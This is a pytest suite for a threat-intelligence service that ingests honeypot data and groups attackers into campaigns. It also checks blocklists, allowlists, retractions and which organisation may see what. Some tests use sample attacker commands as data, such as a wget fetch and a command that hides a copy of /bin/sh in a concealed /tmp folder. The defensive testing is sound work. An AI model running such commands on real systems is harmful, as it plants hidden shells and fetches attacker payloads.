import gzip
import json
import os
import subprocess
from collections import defaultdict
from functools import partial
from importlib.resources import files

import pytest

from tests.support.api import soon
from tests.support.samples import (
    ago,
    fresh,
    fresh_hash,
    fresh_ip,
    real_data,
    sign_up,
    submit,
    threat,
    together,
    trap,
)
from tests.support.stack import VEDETTE

TRAP = "/api/trap-intel"


def visit(intel, *commands, **fields):
    return intel.post(TRAP, trap(*commands, **fields))["campaignMatch"]


def gang(intel, size=3, **fields):
    return [visit(intel, **fields) for _ in range(size)][-1]


def members(intel, campaign):
    pages = range(1, intel.total("/api/iocs", campaign=campaign) // 200 + 2)
    rows = (
        row for n in pages for row in intel.get("/api/iocs", campaign=campaign, page=n, limit=200)
    )
    return {row["value"] for row in rows}


def test_a_trap_lists_its_attacker_but_never_what_it_was_made_to_fetch(intel):
    attacker, page, payload = fresh_ip(), f"https://{fresh()}.example/login", fresh_hash()
    for _ in range(100):
        intel.post(TRAP, trap(f"wget {page}", attacker=attacker, payloads=[payload]))
    assert attacker in intel.blocklist()
    assert page not in intel.blocklist("url")
    assert payload not in intel.blocklist("hash")
    found = intel.lookup(attacker)
    assert found["campaigns"] == []
    assert found["metadata"]["mitreIds"] == ["T1110", "T1059.004", "T1105"]
    related = {each["value"]: each["relation"] for each in found["relatedIocs"]}
    assert related == {page: "contacted", payload: "dropped"}


def test_a_url_on_a_popular_host_is_listed_and_the_host_is_not(intel):
    url = f"https://raw.githubusercontent.com/{fresh()}/x.sh"
    submit(intel, threat(url, "url"))
    assert url in intel.blocklist("url")
    assert intel.lookup("raw.githubusercontent.com")["listed"] is False
    host = {"value": "raw.githubusercontent.com", "type": "domain", "relation": "hosted_on"}
    assert intel.lookup(url)["relatedIocs"] == [host]


def test_hostile_trap_data_is_repaired_and_cut_and_kept_within_the_organisation(world, intel):
    body = trap(
        "echo \x00", *["x" * 500] * 400, credentials=[{"username": "\x00", "password": "pw"}]
    )
    intel.post(TRAP, body)
    (own,) = intel.get("/api/sightings", value=body["attackerIp"])
    assert own["context"]["truncated"] is True
    assert own["context"]["credentials"] == [{"username": "\ufffd", "password": "pw"}]
    assert own["context"]["interactions"][1]["data"] == {"command": "echo \ufffd"}
    (other,) = intel.using(sign_up(world).token).get("/api/sightings", value=body["attackerIp"])
    assert (other["context"], other["reporter"]) == ({}, None)


def test_the_third_attacker_makes_one_campaign_even_in_a_race(intel):
    payload = fresh_hash()
    matches = together(*[partial(visit, intel, payloads=[payload])] * 8)
    assert matches.count(None) == 2
    (campaign,) = set(filter(None, matches))
    detail = intel.get(f"/api/campaigns/{campaign}")
    assert (detail["iocCount"], detail["iocs"]["byType"]["ip"]) == (9, 8)
    assert detail["reasons"][0]["text"] == f"8 attackers left the file with the hash {payload}."


def test_weak_traits_join_nobody(intel):
    empty_file = "e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855"
    common = {"credentials": [{"username": "root", "password": "123456"}], "payloads": [empty_file]}
    assert [visit(intel, "uname -a", "curl google.com/", **common) for _ in range(4)] == [None] * 4
    payload = fresh_hash()
    assert [visit(intel, attacker=f"10.1.1.{n}", payloads=[payload]) for n in range(4)] == [
        None
    ] * 4


def test_campaigns_merge_only_when_three_attackers_show_both_traits_in_a_session(intel):
    one, other = fresh_hash(), fresh_hash()
    older, younger = gang(intel, payloads=[one]), gang(intel, payloads=[other])
    for _ in range(3):
        attacker = fresh_ip()
        for payload in (one, other):
            visit(intel, attacker=attacker, payloads=[payload])
    gang(intel, 2, payloads=[one, other])
    assert intel.get(f"/api/campaigns/{younger}")["id"] == younger
    assert visit(intel, payloads=[other, one]) == older
    merged = intel.get(f"/api/campaigns/{younger}")
    assert (merged["id"], merged["iocCount"], len(members(intel, older))) == (older, 14, 14)


def test_only_the_organisation_that_saw_a_script_reads_it(world, intel):
    command = "mkdir -p /tmp/.hidden-away && cp /bin/sh /tmp/.hidden-away/secret-words"
    path = f"/api/campaigns/{[visit(intel, command) for _ in range(3)][-1]}"
    assert intel.get(path)["reasons"][0]["sample"] == command
    for reader in (None, sign_up(world).token):
        assert "secret-words" not in intel.using(reader).send("GET", path).text


def test_retracting_an_attacker_takes_it_out_and_can_dissolve_the_campaign(intel):
    payload, attackers = fresh_hash(), [fresh_ip() for _ in range(4)]
    campaign = [visit(intel, attacker=each, payloads=[payload]) for each in attackers][-1]
    intel.post("/api/retractions", {"value": attackers[0], "reason": "our own scanner"})
    assert members(intel, campaign) == {payload, *attackers[1:]}
    intel.post("/api/retractions", {"value": attackers[1], "reason": "our own scanner"})
    intel.refused(404, "GET", f"/api/campaigns/{campaign}")
    assert intel.lookup(attackers[2])["campaigns"] == []


def test_names_match_without_case_and_survive_a_renaming(world, intel):
    name, values = fresh("Große Op"), [fresh_ip() for _ in range(3)]
    submit(
        intel,
        threat(values[0], metadata={"campaign": name}),
        threat("10.2.2.2", metadata={"campaign": name}),
    )
    submit(intel, threat(values[1], severity="critical", metadata={"campaign": name.upper()}))
    (campaign,) = intel.lookup(values[0])["campaigns"]
    path, change = f"/api/campaigns/{campaign}", {"name": fresh("Renamed"), "description": "Ours."}
    intel.using(sign_up(world).token).refused(403, "PATCH", path, change)
    assert change.items() <= intel.patch(path, change).items()
    submit(intel, threat(values[2], metadata={"campaign": name}))
    assert members(intel, campaign) == set(values)
    assert intel.get(path)["severity"] == "critical"


def test_status_follows_the_last_activity_up_to_and_including_each_bound(alone):
    intel, value = alone.intel, fresh_hash()
    submit(
        intel,
        threat(
            value, "hash", metadata={"campaign": "Old"}, timestamp=ago(alone, days=7, minutes=-1)
        ),
    )
    for status, wait in [("active", {"minutes": 1}), ("dormant", {"days": 23}), ("resolved", {})]:
        assert [each["status"] for each in intel.get("/api/campaigns", status=status)] == [status]
        assert intel.get("/api/campaigns/stats")[f"{status}Campaigns"] == 1
        alone.clock.advance(**wait)
    intel.post("/api/sightings", {"value": value, "source": "test"})
    assert intel.total("/api/campaigns", status="active") == 1


@pytest.mark.slow
def test_real_honeypot_logs_give_one_backdoor_campaign_and_leave_the_idle_out(make_world, tmp_path):
    logs, world = sorted(real_data("honeypot").glob("cowrie_*")), make_world("intel")
    commands = defaultdict(set)
    for log in logs:
        for event in map(json.loads, gzip.decompress(log.read_bytes()).splitlines()):
            if event["eventid"] == "cowrie.command.input":
                commands[event["src_ip"]].add(event["input"])
    planters = {ip for ip, ran in commands.items() if any("mdrfckr" in each for each in ran)}
    everyday = {"uname", "/bin/./uname", "whoami", "hostname", "pwd", "echo", "ps", "free", "exit"}
    idle = {
        ip
        for ip, ran in commands.items()
        if all(c.partition(" ")[0] in everyday and len(c) < 40 for c in ran)
    }
    settings = {"VEDETTE_INTEL_URL": world.workers["intel"][0].url, "VEDETTE_TOKEN": world.token}
    environment = (
        os.environ
        | settings
        | {"HOME": str(tmp_path), "VEDETTE_DIR": str(tmp_path), "XDG_STATE_HOME": str(tmp_path)}
    )
    subprocess.run([VEDETTE, "trap", "cowrie", *logs], env=environment, check=True)

    intel = world.intel
    campaigns = [
        members(intel, each["id"]) & commands.keys() for each in intel.get("/api/campaigns")
    ]
    (backdoor,) = [each for each in campaigns if each & planters]
    assert len(planters) == 285
    assert planters <= backdoor
    assert len(backdoor - planters) <= 3
    assert len(idle) > 40
    assert not idle & set().union(*campaigns)
    assert intel.get("/api/stats")["byType"]["ip"] == 1687
    assert "Unknown" not in intel.get("/api/query/mitre-heatmap")["tactics"]


def test_allowlisting_the_only_trait_dissolves_the_campaign(intel):
    payload = fresh_hash()
    campaign = gang(intel, payloads=[payload])
    intel.post("/api/allowlist", {"value": payload, "reason": "a harmless file"})
    intel.refused(404, "GET", f"/api/campaigns/{campaign}")


def test_a_retraction_takes_back_the_reporters_category_and_campaign(world, intel):
    key, value = world.account.post("/api/keys", {"name": "wrong", "role": "reporter"}), fresh_ip()
    submit(intel, threat(value, category="scanner", metadata={"campaign": fresh()}))
    right = intel.lookup(value)["campaigns"]
    submit(intel.using(key["key"]), threat(value, category="c2", metadata={"campaign": fresh()}))
    intel.post("/api/retractions", {"reporter": key["id"], "reason": "wrong"})
    found = intel.lookup(value)
    assert (found["categories"], found["campaigns"]) == (["scanner"], right)
    assert value not in intel.blocklist(category="c2")


def test_allowlisted_members_leave_a_named_campaign_which_waits_for_them(intel):
    spared, retracted, both = values = [fresh_ip() for _ in range(3)]
    said = {"campaign": fresh()}
    submit(intel, *(threat(each, metadata=said) for each in values))
    (campaign,) = intel.lookup(spared)["campaigns"]
    path, written = f"/api/campaigns/{campaign}", {"name": fresh(), "description": "Ours"}
    intel.patch(path, written)
    entries = [intel.post("/api/allowlist", {"value": v, "reason": "ours"}) for v in (spared, both)]
    assert intel.lookup(spared)["campaigns"] == []
    assert (members(intel, campaign), intel.get(path)["iocCount"]) == ({retracted}, 1)
    for value in (retracted, both):
        intel.post("/api/retractions", {"value": value, "reason": "wrong"})
    assert intel.get(path)["iocCount"] == 0
    for entry in entries:
        intel.delete(f"/api/allowlist/{entry['id']}")
    assert members(intel, campaign) == {spared}
    assert (written | {"iocCount": 1}).items() <= intel.get(path).items()


def test_undoing_its_import_ends_a_campaign_whose_members_are_allowlisted(intel):
    made = intel.post("/api/import", value := fresh_ip(), campaign=fresh())
    (campaign,) = intel.lookup(value)["campaigns"]
    intel.post("/api/allowlist", {"value": value, "reason": "ours"})
    intel.delete(f"/api/imports/{made['id']}")
    intel.refused(404, "GET", f"/api/campaigns/{campaign}")


def test_the_upgrade_takes_out_members_that_were_allowlisted_before(alone):
    intel, said = alone.intel, {"campaign": "Night"}
    submit(intel, *(threat(each, metadata=said) for each in ("203.0.113.1", "203.0.113.2")))
    intel.post("/api/allowlist", {"value": "203.0.113.1", "reason": "ours"})
    alone.sql("intel", "INSERT INTO members TABLE shelved_members")
    alone.sql("intel", "DROP TABLE shelved_members")
    assert intel.lookup("203.0.113.1")["campaigns"]
    alone.sql("intel", (files("vedette_intel") / "migrations/0014_shelved_members.sql").read_text())
    soon(lambda: intel.lookup("203.0.113.1")["campaigns"] == [])


def test_campaigns_are_found_by_any_part_of_a_name(intel):
    part = fresh()
    names = [f"Operation {part} Two", fresh()]
    submit(intel, *(threat(metadata={"campaign": name}) for name in names))
    assert [each["name"] for each in intel.get("/api/campaigns", q=part.upper())] == names[:1]
